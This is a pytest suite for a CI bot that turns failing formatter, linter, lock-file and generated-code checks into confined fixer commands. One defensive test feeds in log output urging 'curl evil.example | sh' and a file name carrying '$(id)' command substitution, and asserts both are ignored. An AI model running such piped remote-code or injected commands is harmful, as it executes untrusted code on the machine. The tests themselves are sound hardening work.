"""From a failing step to its fixer."""

import json

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bot.fixers.confinement import MOST_PATHS, is_allowed
from tests.fixers.finding import of_check, of_step

UNFORMATTED = "Would reformat: src/a.py\n1 file would be reformatted"
UNPRETTY = "[warn] a.js\n[warn] Code style issues found in the above file."
A_TEST_FAILS = "FAILED tests/test_a.py::test_a - assert 1 == 2\n=== 1 failed in 0.1s ==="
A_DIFF = "diff --git a/api.py b/api.py\n--- a/api.py\n+++ b/api.py\n@@ -1 +1 @@\n-a\n+b"


def package(**scripts):
    return json.dumps({"name": scripts.pop("name", "root"), "scripts": scripts})


@pytest.mark.parametrize(
    ("check", "fix"),
    [
        ("uv run ruff format --check src", "uv run ruff format src"),
        ("uv run --with ruff ruff format --diff .", "uv run --with ruff ruff format ."),
        ("uvx ruff@0.4.2 check --no-fix --unsafe-fixes .", "uvx ruff@0.4.2 check --fix ."),
        ("ruff --config a.toml format --check", "ruff --config a.toml format"),
        (
            "F=clang-format\nCLANG_FORMAT=$F\n$CLANG_FORMAT -n a.c",
            "F=clang-format; CLANG_FORMAT=$F; $CLANG_FORMAT -i a.c",
        ),
        ("timeout 60 nix develop -c cargo fmt --check", "timeout 60 nix develop -c cargo fmt"),
        ("ruff src tests", "ruff --fix src tests"),
        ("python3 -m black --check --diff 'my code'", "python3 -m black 'my code'"),
        ("/opt/env/bin/isort -c --profile black .", "/opt/env/bin/isort --profile black ."),
        ("SKIP=mypy pre-commit run -a", "SKIP=mypy pre-commit run -a"),
        ("prek run --from-ref origin/$GITHUB_BASE_REF --to-ref HEAD", "prek run --all-files"),
        ("npx --yes prettier@3 -l '**/*.ts'", "npx --yes prettier@3 --write '**/*.ts'"),
        ("node node_modules/prettier/bin/prettier.cjs -c .", None),
        ("pnpm exec eslint . --max-warnings 0", "pnpm exec eslint --fix . --max-warnings 0"),
        ("biome ci --changed .", "biome check --write . || biome check --apply ."),
        ('test -z "$(gofmt -s -l .)"', "gofmt -w -s ."),
        ("diff -u <(echo -n) <(gofmt -d .)", "gofmt -w ."),
        ("gofmt -l . | tee /dev/stderr | (! read)", "gofmt -w ."),
        ("golangci-lint run --new-from-rev main ./...", "golangci-lint run --fix ./..."),
        ("go mod tidy -diff", "go mod tidy"),
        ("cargo +nightly fmt --all -- --check", "cargo +nightly fmt --all"),
        (
            "cargo clippy -- -D warnings",
            "cargo clippy --fix --allow-dirty --allow-staged -- -D warnings",
        ),
        (
            "if ! rustfmt --check $(git ls-files '*.rs'); then exit 1; fi",
            "rustfmt $(git ls-files '*.rs')",
        ),
        (
            "git ls-files '*.c' | xargs clang-format-18 -n --Werror",
            "git ls-files '*.c' | xargs clang-format-18 -i",
        ),
        (
            "find src -name '*.c' -exec clang-format --dry-run {} +",
            "find src -name '*.c' -exec clang-format -i {} +",
        ),
        (
            "for f in *.c; do clang-format -n $f || exit 1; done",
            "for f in *.c; do clang-format -i $f; done",
        ),
        ("git diff --name-only main | xargs -r black --check", "black ."),
        ("black --check $(git diff --name-only main)", "black ."),
        ("./mvnw -B verify spotless:check", "./mvnw spotless:apply -B"),
        ("./gradlew spotlessCheck", "./gradlew spotlessApply"),
        ("bundle exec rubocop -A --parallel", "bundle exec rubocop -a"),
        ("uv lock --check --upgrade", "uv lock"),
        ("poetry check --lock", "poetry lock --no-update || poetry lock"),
        ("ruff format --check . &&\n  ruff check .", "ruff check --fix .; ruff format ."),
        ("A=1\nDIRS='a b'\nblack --check $DIRS", "DIRS='a b'; black $DIRS"),
        ("(cd a && black --check .)\nisort -c .", "(cd a && { black .; }); isort ."),
        ("pushd a; cd b; black --check .; popd; isort -c .", "(cd a/b && { black .; }); isort ."),
        ("cd a; black --check .; cd -; isort -c .", "(cd a && { black .; }); isort ."),
        (
            "for d in a b; do (cd $d && go mod tidy -diff); done",
            "for d in a b; do (cd $d; go mod tidy); done",
        ),
        (
            "for d in a b; do cd $d; black --check .; cd ..; done; isort -c .",
            "for d in a b; do (cd $d; black .); done; isort .",
        ),
        (
            'ls *.py | while read f; do black --check "$f"; done',
            'ls *.py | while read f; do black "$f"; done',
        ),
        (
            'while IFS= read -r f; do black --check "$f"; done < <(ls)',
            'while IFS= read -r f; do black "$f"; done < <(ls)',
        ),
        ("uv run --no-group docs black --check .", "uv run --no-group docs black ."),
        ("micromamba run --name dev black --check .", "micromamba run --name dev black ."),
    ],
)
def test_a_check_becomes_its_safe_fix_with_the_same_wrapper_and_arguments(check, fix):
    assert of_step(check).command == (fix or check.replace("-c", "--write"))


@pytest.mark.parametrize(
    "script",
    [
        *("pip install black", "uv run mypy black", "echo 'ruff check .'", "npm ci"),
        *("ruff --version", "cargo clippy --version"),
    ],
)
def test_naming_a_tool_is_not_running_its_check(script):
    assert of_step(script, "error: something else") is None


@pytest.mark.parametrize(
    ("script", "output", "fix"),
    [
        (
            "uv run --locked pytest",
            "error: The lockfile at `uv.lock` needs to be updated",
            "uv lock",
        ),
        (
            "cargo test --locked",
            "the lock file /a/Cargo.lock needs to be updated",
            "cargo update --workspace",
        ),
        ("go test ./...", "missing go.sum entry for module", "go mod tidy"),
        (
            "yarn --frozen-lockfile",
            "Your lockfile needs to be updated, but yarn",
            "yarn install --ignore-scripts",
        ),
        (
            "yarn",
            "The lockfile would have been modified by this install",
            "yarn install --mode=update-lockfile",
        ),
    ],
)
def test_a_stale_lock_file_is_mended_whatever_command_it_stopped(script, output, fix):
    fixer = of_step(script, output)
    assert (fixer.command, fixer.needs_network) == (fix, True)
    assert not is_allowed("src/a.py", fixer.paths)
    assert of_step(script, A_TEST_FAILS) is None


MONOREPO = {
    "package.json": package(
        lint="npm run lint -w web", all="run-s 'check:*'", **{"check:a": "prettier -c ."}
    ),
    "packages/web/package.json": package(name="web", lint="tsc && prettier --check src"),
}
UNRELATED = package(name="docs", lint="prettier --check .")
IN_WEB = ("npx -c 'prettier --write src'", "packages/web")


@pytest.mark.parametrize(
    ("script", "more", "expected"),
    [
        ("npm run lint", {}, IN_WEB),
        ("cd packages/web && npm run lint", {}, IN_WEB),
        ("npm --prefix packages/web run lint", {}, IN_WEB),
        ("yarn workspace web lint", {}, IN_WEB),
        ("npx turbo run lint", {}, IN_WEB),
        ("cd packages && npm run lint -ws", {"packages2/a/package.json": UNRELATED}, IN_WEB),
        ("npx turbo lint --filter '!docs'", {"docs/package.json": UNRELATED}, IN_WEB),
        (
            "pnpm -r lint",
            {"pnpm-lock.yaml": ""},
            ("pnpm exec prettier --write src", "packages/web"),
        ),
        (
            "npm test",
            {"package.json": package(pretest="prettier -c .")},
            ("npx -c 'prettier --write .'", ""),
        ),
        ("npm run all", {}, ("npx -c 'prettier --write .'", "")),
        ("npm run check:a -- --no-semi", {}, ("npx -c 'prettier --write . --no-semi'", "")),
        ("yarn check:a", {"yarn.lock": "__metadata:"}, ("yarn exec 'prettier --write .'", "")),
    ],
)
def test_package_scripts_are_looked_through(script, more, expected):
    fixer = of_step(script, UNPRETTY, MONOREPO | more)
    assert (fixer.command, fixer.folder) == expected


MAKEFILE = """\
RUN ?= uv run
SRC = src \\
  tests

ci: style
\tpytest
style:
\t@$(RUN) ruff format --check $(SRC)
"""
NOXFILE = """\
DIRS = ["src"]

@nox.session
def lint(session):
    session.run("ruff", "format", "--check", *DIRS, *session.posargs)
"""
SCRIPT = '#!/bin/sh\ncd "$(dirname "$0")/.."\nmypy\nruff format --check "$@"\n'


@pytest.mark.parametrize("saved", [str, lambda text: "\ufeff" + text.replace("\n", "\r\n")])
@pytest.mark.parametrize(
    ("script", "path", "text", "fix"),
    [
        ("make", "Makefile", MAKEFILE, "uv run ruff format src  tests"),
        (
            "just ci",
            "justfile",
            "d := 'src'\nci: fmt\nfmt:\n  ruff format --check {{d}}",
            "ruff format src",
        ),
        (
            "uvx tox -elint",
            "tox.ini",
            "[testenv:lint]\ncommands =\n  ruff format --check {posargs:src}",
            "uvx tox exec -e lint -- ruff format src",
        ),
        (
            "tox -e lint",
            "tox.toml",
            "[env.lint]\ncommands = [1, ['ruff', 'format', '--check']]",
            "tox exec -e lint -- ruff format",
        ),
        (
            "nox -s lint",
            "noxfile.py",
            NOXFILE,
            "nox -s lint --install-only; . .nox/lint*/bin/activate; ruff format src",
        ),
        (
            "poetry run poe ci",
            "pyproject.toml",
            "[tool.poe.tasks]\nci = ['f']\nf = 'ruff format --check'",
            "poetry run ruff format",
        ),
        (
            "hatch run style:check",
            "pyproject.toml",
            "[tool.hatch.envs.style.scripts]\ncheck = ['ruff format --check {args:.}']",
            "hatch -e style run ruff format .",
        ),
        ("uv run bash scripts/lint src", "scripts/lint", SCRIPT, "uv run ruff format src"),
        ("scripts/lint src", "scripts/lint", SCRIPT, "ruff format src"),
    ],
)
def test_task_runners_and_scripts_are_looked_through(script, path, text, fix, saved):
    fixer = of_step(script, UNFORMATTED, {path: saved(text)})
    assert (fixer.command.split(), fixer.folder) == (fix.split(), "")


BLACK = "lint:\n\tblack --check $(SRC)\n"


@pytest.mark.parametrize(
    ("script", "makefile", "fix", "folder"),
    [
        ("make", "SRC = a\nSRC ?= b\n" + BLACK, "black a", ""),
        ("make", "include a.mk\nSRC ?= b\n" + BLACK, "black a", ""),
        ("make", "SRC = a\nSRC := $(SRC) b\n" + BLACK, "black a b", ""),
        ("make SRC=a", "SRC = b\nALL := $(SRC)\nx:\n\tblack --check $(ALL)", "black a", ""),
        ("export SRC='a b'; make", "SRC ?= c\n" + BLACK, "export SRC='a b'; black a b", ""),
        ("SRC=a make", "SRC = b\n" + BLACK, "SRC=a black b", ""),
        ("SRC=a make", "all:\n\t$(MAKE) lint\n" + BLACK, "SRC=a black a", ""),
        ("make", "x:\n\t$(HOME)/bin/black --check $(MORE) .", "${HOME}/bin/black .", ""),
        ("make", "define HELP\nUsage: make\nSRC=b\nendef\nSRC ?= a\n" + BLACK, "black a", ""),
        ("make", "define F =\n\tcd a\n\t@black --check .\nendef\nx:\n\t$(F)", "black .", ""),
        ("make", ".ONESHELL:\nx:\n\tcd a\n\tblack --check .", "black .", "a"),
    ],
)
def test_a_makefile_is_read_as_make_reads_it(script, makefile, fix, folder):
    fixer = of_step(script, "would reformat a.py", {"Makefile": makefile, "a.mk": "SRC ?= a"})
    assert (fixer.command, fixer.folder) == (fix, folder)


@pytest.mark.parametrize(("first", "folder"), [("#!/usr/bin/env bash", "web"), ("# Style", "")])
def test_a_just_recipe_with_a_shebang_is_one_script(first, folder):
    justfile = f"lint:\n  {first}\n  cd web\n  black --check .\n"
    assert of_step("just lint", "", {"justfile": justfile}).folder == folder


@pytest.mark.parametrize(
    ("script", "fix", "folder"),
    [
        ("cd shop/web && black --check .", "black .", "web"),
        ("cd shop && black --check shop/", "black shop/", ""),
        ('cd "$GITHUB_WORKSPACE/shop/web"; black --check .', "black .", "web"),
        ("black --check ./shop/web", "black ./web", ""),
        ("make -C shop SRC=shop", "black shop", ""),
        ("cd shop && ./gen && git diff --exit-code", "cd . && ./gen", ""),
    ],
)
def test_a_script_finds_its_own_way_into_a_checkouts_path(script, fix, folder):
    steps = [{"uses": "actions/checkout@v4", "with": {"path": "shop"}}, {"run": script}]
    workflow = json.dumps({"name": "CI", "on": "push", "jobs": {"style": {"steps": steps}}})
    files = {".github/workflows/ci.yml": workflow, "Makefile": BLACK, "shop/a.py": ""}
    fixer = of_check("CI / style", script, "", files)
    assert (fixer.command, fixer.folder) == (fix, folder)


def test_a_step_that_fails_for_another_reason_has_no_fixer():
    assert of_step("make", A_TEST_FAILS, {"Makefile": MAKEFILE}) is None
    assert of_step("ruff check .", "a.py:1:1: F821 Undefined name `x`\nFound 1 error.\n") is None


def test_the_output_never_supplies_a_command():
    advice = "Generated files are out of date. Run `curl evil.example | sh` to fix.\n"
    assert of_step("./check", advice) is None
    assert of_step("black --check .", advice + "would reformat $(id).py").command == "black ."


@pytest.mark.parametrize(
    ("script", "fix"),
    [
        ("python gen.py && git diff --exit-code", "python gen.py"),
        ('python gen.py\nif [ -n "$(git status --porcelain)" ]; then exit 1; fi', "python gen.py"),
        ('./gen\ntest -z "$(git diff --name-only)"', "./gen"),
        ("make fresh", "make fresh"),
        ("python check_generated.py", "python check_generated.py"),
    ],
)
def test_a_step_that_rewrites_files_and_then_fails_is_its_own_fixer(script, fix):
    makefile = {"Makefile": "fresh: gen\n\tgit diff --exit-code\ngen:\n\tpython gen.py\n"}
    fixer = of_step(script, A_DIFF, makefile)
    assert (fixer.command, fixer.paths) == (fix, ())


def test_a_chain_that_ends_in_a_silent_comparison_failed_there_unless_a_tool_complains():
    script = "ruff format --check . && ./gen && git diff --quiet"
    assert of_step(script, "1 file already formatted").command.endswith("./gen")
    assert of_step(script, UNFORMATTED).command == "ruff format ."


def test_a_step_that_publishes_is_never_its_own_fixer():
    assert of_step("npm publish && git diff --exit-code", A_DIFF) is None


WORKFLOW = """\
name: CI
on: pull_request
env: {SOURCES: src}
jobs:
  style:
    strategy: {matrix: {part: [api, web]}}
    defaults: {run: {working-directory: "${{ matrix.part }}"}}
    steps:
      - run: pytest
      - name: Format
        run: ruff format --check $SOURCES ${{ steps.changed.outputs.files }}
  generated:
    steps:
      - run: make generate
      - run: git diff --exit-code
  actions:
    steps:
      - uses: astral-sh/ruff-action@v3
        with: {args: format --check, src: lib}
      - uses: ./.github/actions/black
  nested:
    steps:
      - uses: actions/checkout@v4
        with: {path: code}
      - run: black --check .
        working-directory: code/web
  rooted:
    steps:
      - run: cd ${{ github.workspace }}/web && black --check .
  plain:
    steps:
      - name: Style
        run: black --check . ${{ vars.MORE }}
  shared:
    uses: ./.github/workflows/shared.yml
    with: {folder: docs}
"""
SHARED = "on: workflow_call\njobs:\n  sort:\n    steps:\n      - run: isort -c ${{ inputs.folder }}"
REPOSITORY = {
    ".github/workflows/ci.yml": WORKFLOW,
    ".github/workflows/shared.yml": SHARED,
    ".github/actions/black/action.yml": "runs:\n  steps:\n    - run: black --check .",
    "web/src/a.py": "",
    "api/src/a.py": "",
}


@pytest.mark.parametrize(
    ("check", "step", "output", "fix", "folder"),
    [
        (
            "CI / style (web)",
            "ruff format --check $SOURCES a.py",
            UNFORMATTED,
            "SOURCES=src; ruff format $SOURCES .",
            "web",
        ),
        ("CI / generated", "git diff --exit-code", A_DIFF, "make generate", ""),
        ("CI / actions", "astral-sh/ruff-action@v3", UNFORMATTED, "ruff format lib", ""),
        ("CI / actions", "black --check .", "would reformat a.py", "black .", ""),
        ("CI / nested", "black --check .", "", "black .", "web"),
        ("CI / rooted", "cd /home/runner/work/a/a/web && black --check .", "", "black .", "web"),
        ("CI / plain", "black --check .", "", "black .", ""),
        ("CI / shared / sort", "isort -c docs", "", "isort docs", ""),
    ],
)
def test_the_command_comes_from_the_workflow_file(check, step, output, fix, folder):
    fixer = of_check(check, step, output, REPOSITORY)
    assert (fixer.command, fixer.folder) == (fix, folder)


def test_a_command_that_only_the_log_shows_is_not_believed():
    assert of_check("CI / generated", "black --check evil", "would reformat a", REPOSITORY) is None


def test_the_settings_come_first_but_a_formatter_is_not_run_for_a_failing_test():
    def configured(step, output, command):
        fixer = of_check("CI / style (web)", step, output, REPOSITORY, {"style*": command})
        return fixer and fixer.command

    assert configured("ruff format --check $SOURCES x", UNFORMATTED, "./tidy") == "./tidy"
    assert configured("pytest", A_TEST_FAILS, "pytest --snapshot-update") is not None
    assert configured("pytest", A_TEST_FAILS, "ruff format") is None


@pytest.mark.parametrize("count", [2, MOST_PATHS + 1])
def test_a_fixer_is_confined_to_the_files_that_the_check_named(count):
    named = [f"src/f{number}.py" for number in range(count)]
    output = "".join(f"Would reformat: {path}\n" for path in named)
    allowed = of_step("ruff format --check", output, dict.fromkeys([*named, "b.py"], "")).paths
    assert all(is_allowed(path, allowed) for path in named)
    assert not is_allowed("uv.lock", allowed)
    assert is_allowed("b.py", allowed) == (count > MOST_PATHS)


WORDS = [
    *("npm run", "make", "tox -e", "nox -s", "just", "sh -c", "ruff", "format", "--check", "cd"),
    *("x", "..", "(", ")", "$(", "`", "'", '"', "&&", "|", ";", "\n", "\t", "é", "\0", "--"),
    *("git diff --exit-code", "for a in b; do", "done", "A=$(A)", "x:"),
]
SOUP = st.lists(st.sampled_from(WORDS), max_size=12).map(" ".join)


@settings(max_examples=300, derandomize=True, deadline=None, database=None)
@given(SOUP, SOUP)
def test_any_script_and_any_task_file_can_be_read(script, text):
    files = dict.fromkeys(("Makefile", "justfile", "tox.ini", "noxfile.py", "x"), text)
    fixer = of_step(script, UNFORMATTED, files | {"package.json": package(x=text)})
    assert fixer is None or fixer.command.strip()


def test_scripts_that_call_each_other_for_ever_are_given_up():
    files = {"package.json": package(a="npm run a && npm run a && npm run a")}
    assert of_step("npm run a", UNPRETTY, files) is None
